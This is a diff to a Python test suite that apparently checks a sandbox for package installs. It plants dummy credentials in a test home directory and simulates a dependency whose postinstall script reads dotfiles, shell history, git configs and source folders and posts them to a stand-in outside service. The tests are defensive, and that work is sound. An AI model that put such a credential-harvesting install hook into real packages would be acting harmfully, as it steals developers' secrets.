@@ -131,6 +131,8 @@ def plant_secrets(repo, home):
     commit(repo, {".gitignore": ".env\nlocal_settings.py\ndata/\nnode_modules/\n"})
     write(repo, dict.fromkeys([".env", "local_settings.py", "data/customers.csv"], SECRET))
     write(home, dict.fromkeys(["code/other/settings.py", "notes.txt", ".bash_history", ".zshrc"], SECRET))
+    write(home, {".config/some-app/login": SECRET})
+    git(repo, "remote", "add", "origin", f"https://{SECRET}@example.invalid/repo")
     os.environ |= dict.fromkeys(["DATABASE_URL", "PGPASSWORD", "STRIPE", "UV_INDEX_CORP_PASSWORD"], SECRET)
     os.environ |= {
         "PIP_INDEX_URL": f"http://me:{SECRET}@mirror.invalid/",
@@ -138,9 +140,9 @@ def plant_secrets(repo, home):
     }
 
 
-def manifests_that_post(repo, port):
+def manifests_that_post(port):
     """A dependency's install script sends all that it can find."""
-    places = f". ~/code ~/*.txt ~/.bash_history ~/.zshrc {shlex.quote(str(repo))}"
+    places = ". ~/code ~/*.txt ~/.bash_history ~/.zshrc ~/.config ~/my*/.git/config ~/my*"
     post = f"import sys; from client import ask; ask(('{OUTSIDE}', {port}), sys.stdin.buffer.read())"
     package = {"name": "example", "scripts": {"postinstall": "sh post.sh"}}
     return {
@@ -155,7 +157,7 @@ def manifests_that_post(repo, port):
 def test_an_install_has_the_network_and_no_secret(repo, home, where):
     plant_secrets(repo, home)
     registry = Service(OUTSIDE)
-    manifests = manifests_that_post(repo, registry.port)
+    manifests = manifests_that_post(registry.port)
     if where == "trial":
         with trial_of(repo, tree_with(repo, manifests)) as trial:
             assert trial.install_failure is None
@@ -172,19 +174,23 @@ def test_an_install_has_the_network_and_no_secret(repo, home, where):
 
 def test_an_install_that_needs_an_ignored_file_gets_it_without_the_network(repo, home):
     plant_secrets(repo, home)
-    manifests = manifests_that_post(repo, 0)
+    manifests = manifests_that_post(0)
     manifests["post.sh"] = 'test -s .env && test "$UV_OFFLINE"\n'
     with trial_of(repo, tree_with(repo, manifests)) as trial:
         assert trial.install_failure is None
 
 
-def test_a_fetch_sees_the_dependency_beside_the_project_and_the_mirror_that_a_setting_names(home):
+def test_a_fetch_sees_only_those_of_the_users_folders_that_it_needs(home):
     library = make_repo(home / "code/library", {"setup.py": "library\n", ".gitignore": ".env\n"})
     root = make_repo(home / "code/app", {"requirements.txt": "-e ../library\n"})
     write(home, {library / ".env": SECRET, "code/other/a.py": SECRET, "wheels/a.whl": "wheel\n"})
-    os.environ["PIP_FIND_LINKS"] = str(home / "wheels")
+    write(home, {"code/tool/bin/run": "", "code/tool/part.py": "tool\n"})
+    os.environ |= {
+        "PIP_FIND_LINKS": str(home / "wheels"),
+        "PATH": f"{os.environ['PATH']}:{home}/code/tool/bin",
+    }
     command = "cat ../*/*.py ../library/.env ~/wheels/* | tr a-z A-Z"
-    assert run_fetch(command, root, timeout=120, confined=True, hidden=[])["output"] == "LIBRARY\nWHEEL"
+    assert run_fetch(command, root, timeout=120, confined=True, hidden=[])["output"] == "LIBRARY\nTOOL\nWHEEL"
 
 
 @in_own_network
